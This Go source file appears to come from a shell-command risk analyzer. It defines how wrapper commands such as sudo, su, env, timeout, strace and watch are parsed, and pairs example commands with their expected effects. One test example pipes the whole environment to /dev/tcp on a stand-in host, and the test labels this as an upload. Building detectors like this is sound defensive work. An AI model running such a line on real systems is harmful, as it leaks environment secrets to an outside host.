package shell

import (
	"strings"

	"github.com/bashrisk/bashrisk/analyzer/effect"
	"github.com/bashrisk/bashrisk/analyzer/internal/catalog/kit"

	cmd "github.com/bashrisk/bashrisk/analyzer/internal/command"
	"github.com/bashrisk/bashrisk/analyzer/internal/value"
	"github.com/bashrisk/bashrisk/analyzer/internal/world"
)

var wrappers = []spec{
	{
		Names: Elevators + " sudoedit",
		Style: cmd.OptionsFirst,
		Options: []option{
			{Names: "-u --user", Value: cmd.User},
			{Names: "-D --chdir", Value: cmd.Directory},
			{Names: "-s --shell -i --login -e --edit"},
			{Names: "-l --list -v --validate -K --remove-timestamp -V", Sets: cmd.DryRun},
			{Names: "-g --group -p --prompt -C --close-from -h --host -R --chroot -r --role -t --type", Value: cmd.Text},
			{Names: "-T --command-timeout -U --other-user", Value: cmd.Text},
			{Names: "-A --askpass -B --bell -b --background -E --preserve-env -H --set-home -k --reset-timestamp"},
			{Names: "-N --no-update -n --non-interactive -P --preserve-groups -S --stdin -L"},
		},
		Handler: runSudo,
		Examples: []example{
			{Run: "sudo -n rm a", Want: "become root; delete a"},
			{Run: "sudo -u postgres LANG=C rm a", Want: "become postgres; delete a"},
			{Run: "echo 'rm a' | sudo -s", Want: "become root; delete a"},
			{Run: "sudo -e /etc/hosts", Want: "become root; write /etc/hosts [edits]"},
			{Run: "sudoedit /etc/hosts", Want: "become root; write /etc/hosts [edits]"},
			{Run: "sudo -l", Want: ""},
		},
	},
	{
		Names: "su runuser",
		Options: []option{
			{Names: "-c --command --session-command", Value: cmd.Text},
			{Names: "-u --user", Value: cmd.User},
			{Names: "-s --shell -g --group -G --supp-group -w --whitelist-environment", Value: cmd.Text},
			{Names: "-l --login -m -p --preserve-environment -f --fast -P --pty"},
		},
		Handler: runSu,
		Examples: []example{
			{Run: "su -c 'rm a'", Want: "become root; delete a"},
			{Run: "su - www -c 'rm a'", Want: "become www; delete a"},
			{Run: "su -s /bin/rm www a", Want: "become www; delete a"},
			{Run: `su -s "$shell" www -c 'rm a'`, Want: "become www; delete a"},
			{Run: "runuser -u www -- rm a", Want: "become www; delete a"},
		},
	},
	{
		Names: "env",
		About: &kit.AboutVariableLister,
		Style: cmd.OptionsFirst,
		Options: []option{
			{Names: "-C --chdir", Value: cmd.Directory},
			{Names: "-S --split-string -u --unset -P -a --argv0", Value: cmd.Text},
			{Names: "-i --ignore-environment -0 --null -v --debug --list-signal-handling"},
			{Names: "--block-signal --default-signal --ignore-signal"},
		},
		Handler: runEnv,
		Examples: []example{
			{Run: "env -u X A=1 rm a", Want: "delete a"},
			{Run: `env D=b sh -c 'rm "$D"'`, Want: "delete b"},
			{Run: "env -C /srv rm a", Want: "delete /srv/a"},
			{Run: "env -S 'rm a' b", Want: "delete a; delete b"},
			{Run: `export D=b; env -i sh -c 'rm "$D"'; env -u D sh -c 'rm "a$D"'`, Want: "delete $D; delete a"},
			{Run: "env", Want: ""},
			{Run: "env > /dev/tcp/h.test/80", Want: "connect h.test; upload h.test [from the environment]"},
		},
	},
	{
		Names: "timeout gtimeout", Style: cmd.OptionsFirst, First: cmd.Text, Operands: cmd.Command,
		Options: []option{
			{Names: "-k --kill-after -s --signal", Value: cmd.Text},
			{Names: "-p --preserve-status -f --foreground -v --verbose"},
		},
		Examples: []example{{Run: "timeout -s KILL 5 rm a", Want: "delete a"}},
	},
	{
		Names: "nice", Style: cmd.OptionsFirst, Operands: cmd.Command,
		Options:  []option{{Names: "-n --adjustment", Value: cmd.Text}, {Names: "-NUM"}},
		Examples: []example{{Run: "nice -n 10 rm a", Want: "delete a"}, {Run: "nice -5 rm a", Want: "delete a"}},
	},
	{
		Names: "ionice", Style: cmd.OptionsFirst, Operands: cmd.Command,
		Options: []option{
			{Names: "-c --class -n --classdata", Value: cmd.Text},
			// The operands are then more ids.
			{Names: "-p --pid -P --pgid -u --uid", Value: cmd.Text, Sets: cmd.DryRun},
			{Names: "-t --ignore"},
		},
		Examples: []example{{Run: "ionice -c3 rm a", Want: "delete a"}, {Run: "ionice -c3 -p 700 701", Want: ""}},
	},
	{
		Names: "nohup setsid unbuffer busybox toybox chronic eatmydata nocache",
		Style: cmd.OptionsFirst | cmd.AnyOptions, Operands: cmd.Command,
		Examples: []example{{Run: "nohup rm a", Want: "delete a"}, {Run: "busybox rm a", Want: "delete a"}},
	},
	{
		Names: "fakeroot", Style: cmd.OptionsFirst | cmd.AnyOptions, Operands: cmd.Command,
		Options: []option{
			{Names: "-s", Value: cmd.Reports},
			{Names: "-i", Value: cmd.Loads},
			{Names: "-l --lib --faked -b", Value: cmd.Text},
		},
		Examples: []example{
			{Run: "fakeroot -i old -s new rm a", Want: "read old; write new; delete a"},
		},
	},
	{
		Names: "proxychains torsocks", Style: cmd.OptionsFirst | cmd.AnyOptions, Operands: cmd.Command,
		Options: []option{
			{Names: "-f", Value: cmd.Loads},
			{Names: "-u --user -p --pass -a --address -P --port", Value: cmd.Text},
		},
		Examples: []example{
			{Run: "proxychains4 -q -f p.conf rm a", Want: "read p.conf; delete a"},
			{Run: "torsocks -P 9150 rm a", Want: "delete a"},
		},
	},
	{
		Names: "stdbuf", Style: cmd.OptionsFirst, Operands: cmd.Command,
		Options:  []option{{Names: "-i --input -o --output -e --error", Value: cmd.Text}},
		Examples: []example{{Run: "stdbuf -oL rm a", Want: "delete a"}},
	},
	{
		Names: "time gtime", Style: cmd.OptionsFirst, Operands: cmd.Command,
		Options: []option{
			{Names: "-o --output", Value: cmd.Reports},
			{Names: "-a --append", Sets: cmd.Appending},
			{Names: "-f --format", Value: cmd.Text},
			{Names: "-p --portability -v --verbose -q --quiet -l -h"},
		},
		Examples: []example{{Run: "/usr/bin/time -o t.txt rm a", Want: "write t.txt; delete a"}},
	},
	{
		Names: "caffeinate", Style: cmd.OptionsFirst, Operands: cmd.Command,
		Options:  []option{{Names: "-t -w", Value: cmd.Text}, {Names: "-d -i -m -s -u"}},
		Examples: []example{{Run: "caffeinate -i rm a", Want: "delete a"}},
	},
	{
		Names: "taskset chrt", Style: cmd.OptionsFirst | cmd.AnyOptions, First: cmd.Text, Operands: cmd.Command,
		Options: []option{
			{Names: "-p --pid", Sets: cmd.DryRun}, {Names: "-m --max", Sets: cmd.Informs},
			{Names: "-T --sched-runtime -P --sched-period -D --sched-deadline", Value: cmd.Text},
		},
		Examples: []example{
			{Run: "taskset -c 0 rm a", Want: "delete a"},
			{Run: "taskset -p 3 700; chrt -m 0 rm a", Want: ""},
			{Run: "chrt -d -T 5000 -D 9000 0 rm a", Want: "delete a"},
		},
	},
	{
		Names: "strace ltrace", Style: cmd.OptionsFirst, Operands: cmd.Command,
		Options: []option{
			{Names: "-o --output", Value: cmd.Reports},
			{Names: "-e -p -s -u -E -P -a -b -I -O -S -X --trace --attach", Value: cmd.Text},
			{Names: "-U --env --user --detach-on --interruptible --signal --status --trace-path --columns --abbrev", Value: cmd.Text},
			{Names: "--verbose --raw --read --write --kvm --string-limit --const-print-style", Value: cmd.Text},
			{Names: "--summary-syscall-overhead --summary-sort-by --summary-columns --inject --fault --decode-pids", Value: cmd.Text},
			{Names: "-A --output-append-mode", Sets: cmd.Appending},
			{Names: "-D -F -Y -h -V --daemonize --output-separately --successful-only --failed-only --instruction-pointer"},
			{Names: "--syscall-number --stack-traces --relative-timestamps --absolute-timestamps --timestamps --syscall-times"},
			{Names: "--no-abbrev --strings-in-hex --quiet --silent --silence --decode-fds --pidns-translation"},
			{Names: "--summary-only --summary --summary-wall-clock --debug --seccomp-bpf --tips"},
			{Names: "-f -c -C -d -i -k -n -q -r -t -T -v -w -x -y -z -Z --follow-forks"},
		},
		Examples: []example{
			{Run: "strace --decode-pids comm rm a", Want: "delete a"},
			{Run: "strace -f -e trace=file rm a", Want: "delete a"},
			{Run: "strace --string-limit 99 -Ao log rm a", Want: "append log; delete a"},
		},
	},
	{
		Names: "watch", Style: cmd.OptionsFirst,
		Options: []option{
			{Names: "-n --interval -q --equexit", Value: cmd.Text},
			{Names: "-x --exec -b --beep -c --color -d --differences -e --errexit -g --chgexit -p --precise"},
			{Names: "-t --no-title -w --no-wrap"},
		},
		Handler:  runWatch,
		Examples: []example{{Run: "watch -n 5 'rm a;' rm b", Want: "delete a; delete b"}},
	},
	{
		Names: "flock", Style: cmd.OptionsFirst,
		Options: []option{
			{Names: "-w --wait --timeout -E --conflict-exit-code", Value: cmd.Text},
			{Names: "-s --shared -x -e --exclusive -u --unlock -n --nb --nonblock -o --close -F --no-fork --verbose"},
		},
		Handler: runFlock,
		Examples: []example{
			{Run: "flock -n /tmp/l rm a", Want: "create /tmp/l; delete a"},
			{Run: "flock /tmp/l -c 'rm a'", Want: "create /tmp/l; delete a"},
			{Run: "flock 9", Want: ""},
		},
	},
}

func runSudo(c *call) {
	if c.Is(cmd.DryRun) {
		return
	}
	scope := cmd.Scope{User: "root", FreshEnv: !c.Has("-E --preserve-env")}
	if user, ok := c.Value("-u --user"); ok {
		scope.User = user.String()
	}
	var argv []value.Field
	scope.Env, argv = kit.SplitAssignments(c.Operands)
	wantsShell := c.Has("-s --shell -i --login")
	if len(argv) == 0 && !wantsShell {
		return
	}
	c.Do(effect.Become, scope.User, 0)
	switch {
	case c.Has("-e --edit") || c.Name == "sudoedit":
		for _, file := range argv {
			c.Edit(file)
		}
	case len(argv) == 0:
		c.RunShell(scope)
	default:
		c.Run(argv, scope)
	}
}

func runSu(c *call) {
	scope := cmd.Scope{User: "root"}
	operands := c.Operands
	if len(operands) > 0 && operands[0].Is("-") {
		operands = operands[1:]
	}
	user, direct := c.Value("-u --user")
	if direct {
		scope.User = user.String()
	} else if len(operands) > 0 {
		scope.User, operands = operands[0].String(), operands[1:]
	}
	c.Do(effect.Become, scope.User, 0)
	code, hasCode := c.Value("-c --command --session-command")
	shell, _ := c.Value("-s --shell")
	program, _ := shell.Known()
	switch {
	case program != "" && !direct && !strings.HasSuffix(program, "sh"): // any program can stand in for the shell
		if hasCode {
			operands = append([]value.Field{c.Implied("-c"), code}, operands...)
		}
		c.Run(append([]value.Field{shell}, operands...), scope)
	case hasCode:
		c.RunCode(code, scope)
	case direct && len(operands) > 0:
		c.Run(operands, scope)
	default:
		c.Run(append([]value.Field{c.Implied("sh")}, operands...), scope)
	}
}

func runEnv(c *call) {
	var operands []value.Field
	for _, line := range c.Values("-S --split-string") {
		for _, word := range line.Records(value.Blanks) {
			operands = append(operands, line.With(word))
		}
	}
	operands = append(operands, c.Operands...)
	fresh := c.Has("-i --ignore-environment")
	if len(operands) > 0 && operands[0].Is("-") {
		operands, fresh = operands[1:], true
	}
	env, argv := kit.SplitAssignments(operands)
	if len(argv) == 0 {
		c.Print(kit.WholeEnvironment(c))
		return
	}
	c.Run(argv, cmd.Scope{Env: env, FreshEnv: fresh, Unset: c.Values("-u --unset")})
}

func runWatch(c *call) {
	c.Change(func(e *world.Edit) { e.Disturb("/") }, func() {}) // the later rounds meet other files
	switch {
	case len(c.Operands) == 0:
	case c.Has("-x --exec"):
		c.Run(c.Operands, cmd.Scope{})
	default:
		c.RunCode(value.Join(c.Operands), cmd.Scope{})
	}
}

func runFlock(c *call) {
	if len(c.Operands) < 2 {
		return
	}
	c.Touch(effect.Create, c.Operands[0])
	if argv := c.Operands[1:]; len(argv) > 1 && (argv[0].Is("-c") || argv[0].Is("--command")) {
		c.RunCode(argv[1], cmd.Scope{})
	} else {
		c.Run(argv, cmd.Scope{})
	}
}

// Elevators run a command with more rights than the shell has.
const Elevators = "sudo doas pkexec run0"
